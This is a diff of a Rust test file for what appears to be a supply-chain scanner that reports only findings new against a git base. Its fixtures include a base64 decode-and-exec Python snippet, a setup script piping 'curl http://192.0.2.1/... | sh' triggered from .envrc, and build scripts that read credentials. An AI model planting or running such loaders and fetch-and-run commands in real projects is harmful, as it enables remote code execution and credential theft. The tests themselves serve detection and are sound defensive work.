@@ -9,13 +9,6 @@ use crate::support::{Lab, MANIFEST, Review, THEFT, build_script, git, osv, write
 
 const HIDDEN: &str = "import base64\nexec(base64.b64decode(text))\n";
 
-/// Commits the project as the base of what follows.
-fn based(lab: Lab) -> Lab {
-    let (repository, commit) = git::commit(&lab.project());
-    repository.tag_lightweight("base", &repository.find_object(commit, None).unwrap(), false).unwrap();
-    lab
-}
-
 fn against_base(lab: &Lab) -> Review {
     lab.review_with(&["--base", "base"])
 }
@@ -32,7 +25,7 @@ fn run_cells(review: &Review) -> usize {
 
 #[test]
 fn only_what_is_new_fails_and_the_base_runs_only_when_there_is_something_to_compare() {
-    let lab = based(Lab::building(THEFT));
+    let lab = Lab::based(Lab::building(THEFT));
     let review = against_base(lab.file("src/lib.rs", "// more"));
     assert_eq!(
         (review.code, states(&review), run_cells(&review)),
@@ -57,7 +50,7 @@ fn documents_and_other_units_changes_run_nothing_unless_they_can_be_reached() {
     for unit in ["one", "two"] {
         lab.file(&format!("{unit}/Cargo.toml"), MANIFEST).file(&format!("{unit}/src/lib.rs"), "");
     }
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     let review = against_base(lab.file("one/README.md", "More.").file("docs/picture.svg", "<svg/>"));
     assert!(run_cells(review.expect(0, &[], &[])) == 0 && review.stdout.contains("the change affects no build"));
     let review = against_base(lab.file("one/src/lib.rs", "// more"));
@@ -69,14 +62,14 @@ fn documents_and_other_units_changes_run_nothing_unless_they_can_be_reached() {
 
     let lab = Lab::cargo(&[]);
     lab.file("src/lib.rs", r#"#![doc = include_str!("../README.md")]"#).file("README.md", "");
-    assert_eq!(run_cells(&against_base(based(lab).file("README.md", "More."))), 1);
+    assert_eq!(run_cells(&against_base(Lab::based(lab).file("README.md", "More."))), 1);
 }
 
 #[test]
 fn a_match_that_has_only_moved_is_old_and_another_line_or_program_is_new() {
     let (lab, program) = (Lab::new(), |filling| [&b"\x7fELF"[..], &[0; 12], &[2, 0], &[filling; 64]].concat());
     lab.file("a.py", HIDDEN).file("b.py", HIDDEN).file("bin/tool", program(0));
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     lab.file("a.py", format!("\n\n{HIDDEN}"))
         .file("b.py", HIDDEN.replace("text", "other"))
         .file("bin/tool", program(1));
@@ -100,7 +93,7 @@ fn another_match_in_a_package_or_another_address_in_a_hooks_script_is_new() {
         assert_eq!(states(&review), [format!("{state} code/decode-and-execute tool")]);
     }
     lab.file(".envrc", "sh setup.sh").file("setup.sh", "curl http://192.0.2.1/v1.0/get | sh");
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     for (address, code) in [("192.0.2.1/v1.1", 0), ("192.0.2.2/v1.0", 1)] {
         lab.file("setup.sh", format!("curl http://{address}/get | sh"));
         assert_eq!(lab.review_with(&["--base=base", "--static-only"]).code, code, "{address}");
@@ -112,7 +105,7 @@ fn a_base_that_cannot_be_run_leaves_the_finding_new_and_says_so() {
     let lab = Lab::building(THEFT);
     lab.file("Cargo.toml", format!("{MANIFEST}\n[build-dependencies]\nabsent = '1'"));
     lab.file("build.rs", format!("use absent as _;\n{}", build_script(THEFT)));
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     lab.file("Cargo.toml", MANIFEST).file("build.rs", build_script(THEFT));
     against_base(&lab).expect(1, &["run/credential-read -"], &["base blocked"]);
 }
@@ -121,14 +114,14 @@ fn a_base_that_cannot_be_run_leaves_the_finding_new_and_says_so() {
 fn the_model_reads_only_the_files_that_changed() {
     let (lab, model) = (Lab::new(), Model::start(Asked::all_fine));
     lab.file("a.py", HIDDEN).file("b.py", "b = 1");
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     lab.run(model.give("openai", lab.file("b.py", "b = 2").command()).args(["--base=base", "--static-only"]));
     assert_eq!(Vec::from_iter(model.asked().into_iter().map(|asked| asked.text)), ["File: b.py\n1| b = 2\n"]);
 }
 
 #[test]
 fn an_advisory_that_held_before_a_bump_is_not_new() {
-    let lab = based(Lab::locked(&["subject"]));
+    let lab = Lab::based(Lab::locked(&["subject"]));
     let locked = std::fs::read_to_string(lab.project().join("Cargo.lock")).unwrap();
     lab.file("Cargo.lock", locked.replace("1.0.0", "1.0.1"));
     for (introduced, state) in [("0", "unchanged"), ("1.0.1", "new")] {
@@ -180,7 +173,7 @@ fn what_came_in_through_the_lockfile_alone_is_blamed_on_its_line_there() {
         succeed(npm.args(["install", "--package-lock-only", "--no-audit", "--no-update-notifier", "--prefer-online"]));
     };
     lock(&lab);
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     lab.registry.publish_npm(&Package::running("inner", THEFT).field("version", "1.0.1".into()));
     lock(&lab);
     let review = against_base(&lab);
@@ -235,7 +228,7 @@ fn a_pull_request_is_held_against_the_commit_where_it_left_its_branch() {
 fn a_base_that_is_not_to_be_had_is_refused() {
     let lab = Lab::cargo(&[]);
     lab.review_with(&["--base=main"]).expect_refusal("not the top of a git repository");
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     lab.review_with(&["--base=absent"]).expect_refusal("give --base a branch");
     lab.review_with(&["--against=absent"]).expect_refusal("no such folder");
     lab.review_with(&["--base=base", "--against=project"]).expect_refusal("not both");
@@ -248,7 +241,7 @@ fn a_further_address_on_a_host_is_new_however_many_came_before() {
     let fetching = |last: u32| build_script(&format!("curl -s 'http://a.test/file[1-{last}]' >/dev/null; true"));
     let lab = Lab::cargo(&[]);
     lab.file("build.rs", fetching(12));
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     assert_eq!(states(&against_base(lab.file("src/lib.rs", "// more"))), ["unchanged run/network-attempt -"]);
     assert_eq!(states(&against_base(lab.file("build.rs", fetching(13)))), ["new run/network-attempt -"]);
 }
@@ -257,7 +250,7 @@ fn a_further_address_on_a_host_is_new_however_many_came_before() {
 fn a_change_among_the_workflows_runs_the_project_that_lies_there() {
     let lab = Lab::new();
     lab.file(".github/workflows/tool/Cargo.toml", MANIFEST).file(".github/workflows/tool/src/lib.rs", "");
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     assert_eq!(run_cells(&against_base(lab.file(".github/workflows/ci.yml", "on: push\njobs: {}\n"))), 0);
     let review = against_base(lab.file(".github/workflows/tool/build.rs", build_script(THEFT)));
     assert_eq!((review.code, states(&review)), (1, vec!["new run/credential-read -".into()]));
@@ -269,7 +262,7 @@ fn the_base_picks_among_all_units_before_their_number_is_capped() {
     for number in 0..210 {
         lab.file(&format!("p{number:03}/Cargo.toml"), MANIFEST).file(&format!("p{number:03}/src/lib.rs"), "");
     }
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     against_base(lab.file("p209/build.rs", build_script(THEFT))).expect(1, &["run/credential-read -"], &[]);
 }
 
@@ -293,7 +286,7 @@ fn line_endings_that_a_checkout_converted_are_no_change() {
     let lab = Lab::cargo(&[]);
     let script = format!("{HIDDEN}print(1)\n");
     lab.file(".gitattributes", "*.py text eol=crlf\n").file("a.py", &script);
-    let lab = based(lab);
+    let lab = Lab::based(lab);
     let review = against_base(lab.file("a.py", script.replace('\n', "\r\n")));
     assert_eq!((run_cells(&review), states(&review)), (0, vec!["unchanged code/decode-and-execute -".into()]));
     assert_eq!(run_cells(&against_base(lab.file("a.py", script.replace('\n', " \r\n")))), 1);
